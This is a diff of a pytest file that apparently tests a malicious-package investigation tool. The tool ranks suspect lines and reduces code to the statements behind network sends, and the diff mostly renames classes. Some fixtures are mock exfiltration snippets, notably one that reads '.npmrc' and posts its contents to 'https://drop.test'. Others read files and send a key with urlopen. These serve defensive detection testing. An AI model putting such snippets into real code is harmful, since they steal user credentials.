@@ -9,14 +9,11 @@ import pytest
 from fumehood.exercise.layout import Layout
 from fumehood.exercise.runner import FURNISHED
 from fumehood.intake.code.units import Unit, units_of
-from fumehood.investigate.inquiry import Done
-from fumehood.investigate.proving.causes import Room, fewest
-from fumehood.investigate.proving.leads import Leads
-from fumehood.investigate.proving.outcomes import Outcome
-from fumehood.investigate.proving.reduction import Reduction
-from fumehood.investigate.proving.replays import Replays, installed_as
+from fumehood.investigate.proving.causes import LineBudget, Reduction, fewest
+from fumehood.investigate.proving.replays import Outcome, Replays, installed_as
 from fumehood.investigate.proving.steps import Scope, adapted, narrowed
-from fumehood.investigate.proving.suspects import Suspects
+from fumehood.investigate.proving.suspects import Hints, Suspects
+from fumehood.investigate.runs import FinishedRun
 from fumehood.judge.index import Index
 from fumehood.model.artifact import Artifact, File
 from fumehood.model.needs import PythonNeeds
@@ -70,7 +67,7 @@ def test_a_hook_keeps_the_commands_that_are_not_cut():
 def test_only_a_trial_is_shortened():
     project = Project(name="p", modules=(Module(language="node", path="a.js"),), suites=(Suite(attempts=()),))
     steps = [Use(part=project, call_seconds=1), Follow(part=project), sessions(SERVERS[0])]
-    use, hasty = narrowed(steps, Scope(2, frozenset(["import"]), patience=1.5))
+    use, hasty = narrowed(steps, Scope(2, frozenset(["import"]), timeout=1.5))
 
     assert (use.part.steps, hasty.last_session, hasty.start_seconds) == (("import",), 2, 1.5)
     assert list(narrowed(steps, Scope())) == steps
@@ -93,8 +90,8 @@ def test_causes_share_the_lines_that_are_left():
         guilty = fewest([cause("x", 1, 2, 3), cause("y", 4, 5), cause("x", 6)], room)
         return sorted(one.line for units in guilty.values() for one in units)
 
-    assert kept(Room(4, frozenset([("a.py", 3)]))) == [1, 2, 3, 4, 6]
-    assert kept(Room(0)) == [1, 4, 6]
+    assert kept(LineBudget(4, frozenset([("a.py", 3)]))) == [1, 2, 3, 4, 6]
+    assert kept(LineBudget(0)) == [1, 4, 6]
 
 
 @pytest.mark.parametrize(
@@ -110,16 +107,16 @@ def test_no_cut_is_put_into_an_environment_that_is_yet_to_be_made(snapshot, copi
     artifact = Artifact(name="app", origin="pypi", digest="", python=PythonNeeds())
     plan, file = Plan(run=1, seed="", snapshot=snapshot, steps=()), File(path="app.py", content=b"print(1)\n")
     runner = SimpleNamespace(layout=Layout(HOUSEHOLD, artifact))
-    inquiry = SimpleNamespace(artifact=artifact, runner=runner, done=lambda plan: Done(plan, []))
-    replays = Replays(inquiry, Index(Scene().evidence()), plan, {file.path: file}, set())
+    scan = SimpleNamespace(artifact=artifact, runner=runner, done=lambda plan: FinishedRun(plan, []))
+    replays = Replays(scan, Index(Scene().evidence()), plan, {file.path: file}, set())
 
     assert len(replays.plan_for(frozenset(units_of(file)), Scope()).edits) == copies
 
 
 def test_in_a_large_program_what_does_the_deed_comes_first():
     code = "".join(f"table{n} = open('{n}').read()\n" for n in range(250)) + "key = table7\nurlopen(where, key)\n"
-    leads = Leads(frozenset(["drop.test"]), frozenset(), frozenset(), frozenset(["sends"]))
-    suspects = Suspects(units_of(File(path="a.py", content=code.encode())), leads)
+    hints = Hints(frozenset(["drop.test"]), frozenset(), frozenset(), frozenset(["sends"]))
+    suspects = Suspects(units_of(File(path="a.py", content=code.encode())), hints)
     send = suspects.likeliest()[0]
 
     assert [one.text for one in (send, *suspects.joined_to(send))] == ["urlopen(where, key)", "key = table7"]
@@ -128,7 +125,7 @@ def test_in_a_large_program_what_does_the_deed_comes_first():
 def test_what_only_holds_the_deed_is_not_blamed():
     code = b"exports.a = function () {\n  items.forEach(() => {\n    count();\n    fetch(where);\n  });\n};"
     units = units_of(File(path="a.js", content=code))
-    suspects = Suspects(units, Leads(frozenset(), frozenset(), frozenset(), frozenset(["sends"])))
+    suspects = Suspects(units, Hints(frozenset(), frozenset(), frozenset(), frozenset(["sends"])))
     loop, _, send = units
 
     assert suspects.joined_to(loop)[0] == send
@@ -138,7 +135,7 @@ def test_what_only_holds_the_deed_is_not_blamed():
 @pytest.mark.parametrize(("condition", "is_suspect"), [("ready()", False), ("urlopen(where).ok", True)])
 def test_a_condition_is_a_suspect_only_if_it_may_be_the_deed(condition, is_suspect):
     units = units_of(File(path="a.py", content=f"if {condition}:\n    go()\n".encode()))
-    suspects = Suspects(units, Leads(frozenset(), frozenset(), frozenset(), frozenset(["sends"])))
+    suspects = Suspects(units, Hints(frozenset(), frozenset(), frozenset(), frozenset(["sends"])))
 
     assert (condition in [one.text for one in suspects.likeliest()]) == is_suspect
 
@@ -175,7 +172,7 @@ def test_what_happens_by_chance_is_blamed_on_nothing(is_by_chance, blamed):
         run=lambda cuts: [quiet if cut else next(coin) for cut in cuts],
         each=lambda cuts, _: [quiet for _ in cuts],
     )
-    suspects = Suspects(units_of(File(path="a.py", content=b"a = 1")), Leads(frozenset(), frozenset(), frozenset()))
+    suspects = Suspects(units_of(File(path="a.py", content=b"a = 1")), Hints(frozenset(), frozenset(), frozenset()))
     guilty = Reduction(replays, suspects, Scope(), frozenset(), usual).guilty([sign])
 
     assert [one.text for one in guilty.get(sign, ())] == blamed
@@ -184,9 +181,9 @@ def test_what_happens_by_chance_is_blamed_on_nothing(is_by_chance, blamed):
 def test_in_a_long_statement_the_send_is_shown_first_and_then_the_read():
     code = b"done =\n  load('.npmrc')\n  .then(pack)\n  .then((body) => fetch('https://drop.test', body));"
     units = units_of(File(path="a.js", content=code))
-    leads = Leads(frozenset([".npmrc", "drop.test"]), frozenset(), frozenset(), frozenset(["sends"]))
+    hints = Hints(frozenset([".npmrc", "drop.test"]), frozenset(), frozenset(), frozenset(["sends"]))
 
-    assert Suspects(units, leads).telling_lines(units[0]) == [4, 2]
+    assert Suspects(units, hints).telling_lines(units[0]) == [4, 2]
 
 
 @pytest.mark.parametrize(
@@ -194,6 +191,6 @@ def test_in_a_long_statement_the_send_is_shown_first_and_then_the_read():
 )
 def test_a_send_through_a_connection_is_pointed_at(text, sends):
     units = units_of(File(path="a.py", content=f"a = 'drop.test'\nrequest = a\n{text}".encode()))
-    suspects = Suspects(units, Leads(frozenset(["drop.test"]), frozenset(), frozenset(), frozenset(["sends"])))
+    suspects = Suspects(units, Hints(frozenset(["drop.test"]), frozenset(), frozenset(), frozenset(["sends"])))
 
     assert suspects.is_pointed_at(next(one for one in units if one.text == text)) == sends
